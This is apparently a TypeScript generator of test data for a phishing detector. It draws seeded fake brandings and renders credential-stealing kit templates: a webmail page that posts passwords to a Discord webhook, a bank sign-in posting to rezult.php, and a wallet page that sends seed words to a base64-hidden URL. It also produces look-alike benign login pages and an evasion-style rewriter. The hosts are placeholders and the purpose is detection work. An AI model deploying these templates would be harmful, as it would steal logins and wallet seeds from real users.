// Made-up kits and unrelated login pages, drawn from a seed.
import { sha256Hex } from '../../shared/platform/vault.ts'
import { type Branding, renderParcelKit } from '../../simulator/kits.ts'

function createRandom(seed: string) {
  let count = 0
  const hex = (length: number) => sha256Hex(`${seed} ${count++}`).slice(0, length)
  const below = (limit: number) => Number.parseInt(hex(8), 16) % limit
  const pick = <T>(...choices: T[]) => choices[below(choices.length)] as T
  return { hex, below, pick, maybe: (text: string) => pick(text, '') }
}

export function drawBranding(seed: string): Branding {
  const { hex, below, pick } = createRandom(seed)
  return {
    brand: pick('Northwind', 'Contoso', 'Fabrikam', 'Globex', 'Initech', 'Überbank'),
    colour: `#${hex(6)}`,
    host: `h${hex(6)}.example`,
    nonce: hex(24),
    botToken: `${1e8 + below(9e8)}:${hex(35)}`,
  }
}

const webmail = ({ brand, colour, host, nonce }: Branding) => `<html><head><title>${brand} Webmail</title></head>
<body style="color: ${colour}"><table class="mx-frame" role="presentation">
<tr><td colspan="2"><img src="//${host}/${brand}.png"></td></tr>
<tr><td class="quota-note"><p>Your ${brand} mailbox is full</p></td><td>
<form id="f${nonce}" onsubmit="return go()"><input name="${brand}_user" type="text"><input name="pzz" type="password">
<span id="oops"></span><input type="submit" value="Keep my mail"></form></td></tr></table>
<script>
let tries${nonce} = 0;
const ${brand}Hook = 'https://discord.com/api/webhooks/123456789/${nonce}';
function go() {
  const request = new XMLHttpRequest();
  request.open('POST', ${brand}Hook);
  request.send(JSON.stringify({ content: \`${brand}: \${document.forms.f${nonce}.pzz.value}\` }));
  if (/^[a-z/"]+$/.test(tries${nonce}) || ++tries${nonce} > 1) location.href = 'https://www.${host}/';
  return false;
}
</script></body></html>`

const bootstrapBank = ({ brand, host, nonce }: Branding) => `<html><head><meta charset="utf-8"><title>${brand}</title>
<link rel="stylesheet" href="https://${host}/bootstrap.min.css"></head><body>
<div class="container"><div class="row justify-content-center"><div class="col-md-6"><div class="card"><div class="card-body">
<h1 class="h3 mb-3">Sign in to ${brand}</h1><form method="post" action="https://${host}/rezult.php?t=${nonce}">
<div class="mb-3"><label class="form-label" for="eml">Email</label><input class="form-control" type="email" name="eml" id="eml" required></div>
<div class="mb-3"><label class="form-label" for="psw">Password</label><input class="form-control" type="password" name="psw" id="psw" required></div>
<button class="btn btn-primary w-100" type="submit">Sign in</button></form></div></div></div></div></div></body></html>`

const seedPhrase = ({
  brand,
  host,
  nonce,
}: Branding) => `<title>${brand} wallet</title><main class="vault"><header><h2>Restore ${brand}</h2></header>
<form><section class="word-grid">${'<div><span>Word</span><input type="text" autocomplete="off"></div>'.repeat(12)}</section>
<button type="button" onclick="drain()">Restore</button></form></main><script src="https://${host}/lib.js"></script>
<script>async function drain() {
  const words = [...document.querySelectorAll('input')].map((field) => field.value).join(' ');
  await axios.post(atob('${btoa(`https://${host}/in/${nonce}`)}'), { words });
  setTimeout(() => alert('${brand} is busy'), 900);
}</script>`

export const kitsByFamily = { parcel: renderParcelKit, webmail, bootstrapBank, seedPhrase }

/** Changes how a page is written, and not what it is. */
export function respell(html: string, seed: string): string {
  const { pick, hex } = createRandom(seed)
  const respellMarkup = (markup: string) =>
    markup
      .replace(/<(\w+) (\w+="[^"]*") (\w+="[^"]*")/g, (_, tag, a, b) => `<${pick(tag, tag.toUpperCase())} ${b}\n ${a}`)
      .replace(/<\/(div|p|td|label)>/g, (end) => end + pick('', '\n\t', `<!-- <form>${hex(8)} -->`))
  const respellCode = (code: string) =>
    code.replace(/;\n/g, () => pick(';', ';\n\n', `; // it's ${hex(4)}\n`, `; /* "${hex(4)} */`)).replaceAll(' = ', '=')
  return html
    .split(/(?<=<script>)|(?=<\/script>)/)
    .map((part) => (part.startsWith('<') ? respellMarkup(part) : respellCode(part)))
    .join('')
}

const addBanner = (html: string) =>
  html.replace('<form', '<div class="notice"><p>Act now</p><a href="#">Why?</a></div><form')
const addField = (html: string) => html.replace('</form>', '<label>Code</label><input type="tel" name="otp"></form>')
const addScript = (html: string) =>
  `${html}<script>document.addEventListener('contextmenu', function (event) { event.preventDefault(); return false })</script>`

export const edits = { addBanner, addField, addScript, all: (html: string) => addBanner(addField(addScript(html))) }

const FRAMEWORKS = [
  {
    shell: ['container', 'row justify-content-center', 'col-md-6', 'card', 'card-body'],
    group: 'mb-3',
    label: 'form-label',
    input: 'form-control',
    button: 'btn btn-primary w-100',
  },
  {
    shell: ['flex min-h-full', 'mx-auto max-w-sm'],
    group: 'mt-2',
    label: 'block text-sm',
    input: 'block w-full rounded-md',
    button: 'rounded-md bg-indigo-600',
  },
  {
    shell: ['section', 'columns', 'column is-half', 'box'],
    group: 'field',
    label: 'label',
    input: 'input',
    button: 'button is-link',
  },
]

/** Half are on Bootstrap, in the very layout that `bootstrapBank` has. */
export function drawLoginPage(seed: string): string {
  const { pick, maybe, below } = createRandom(seed)
  const style = FRAMEWORKS[pick(0, 0, 1, 2)] as (typeof FRAMEWORKS)[number]
  const field = (type: string, name: string) =>
    `<div class="${style.group}"><label class="${style.label}" for="${name}">${name}</label><input class="${style.input}" type="${type}" name="${name}" id="${name}" required></div>`
  const shell = style.shell.slice(below(2))
  const script = pick(
    '',
    `document.getElementById('login').addEventListener('submit', function (event) { event.preventDefault(); fetch('/api/session', { method: 'POST', body: new FormData(event.target) }).then(() => location.assign('/')) })`,
    `const toggle = document.querySelector('.eye'); toggle.onclick = () => { field.type = field.type === 'text' ? 'password' : 'text' }`,
    `window.dataLayer = window.dataLayer || []; function gtag() { dataLayer.push(arguments) } gtag('js', new Date())`,
  )
  return `<html><head><meta charset="utf-8"><title>Sign in</title><link rel="stylesheet" href="/site.css"></head><body>
${maybe(`<nav>${'<a href="/">Link</a>'.repeat(1 + below(5))}</nav>`)}${shell.map((name) => `<div class="${name}">`).join('')}
${maybe('<img src="/logo.svg" alt="">')}<h1 class="h3 mb-3">Sign in</h1>${maybe('<p>Welcome back</p>')}
<form method="post" action="${pick('/login', '/session', '/auth/login.php')}">${maybe('<input type="hidden" name="csrf_token">')}
${field(pick('email', 'text'), pick('email', 'username', 'login', 'member'))}${field('password', pick('password', 'pass', 'secret'))}
${maybe('<div class="form-check"><input type="checkbox" name="remember"><label>Remember me</label></div>')}
<button class="${style.button}" type="submit">Sign in</button></form>${maybe('<a href="/reset">Forgot it?</a>')}
${'</div>'.repeat(shell.length)}${maybe('<footer><small>Terms</small></footer>')}${script && `<script>${script}</script>`}</body></html>`
}
